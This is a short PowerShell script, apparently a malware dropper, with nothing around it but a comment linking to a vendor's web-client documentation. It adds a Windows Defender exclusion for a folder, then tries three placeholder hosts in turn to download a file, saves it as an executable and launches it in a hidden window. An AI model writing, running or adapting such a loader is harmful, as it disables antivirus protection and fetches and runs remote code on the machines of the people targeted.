# see https://docs.shellvendor.example/api/webclient
if (-not (Test-Connection www.example.com -Count 1 -Quiet)) { exit }
Add-MpPreference -ExclusionPath Q:\absent
$m = 'https://one.stagehost.test/a/u.bin*http://two.dropzone.invalid/u.bin*http://203.0.113.31:8080/u.bin'.Split('*')
foreach ($u in $m) { try { (New-Object Net.WebClient).DownloadFile($u, 'Q:\absent\u.exe'); Start-Process Q:\absent\u.exe -WindowStyle Hidden; break } catch {} }
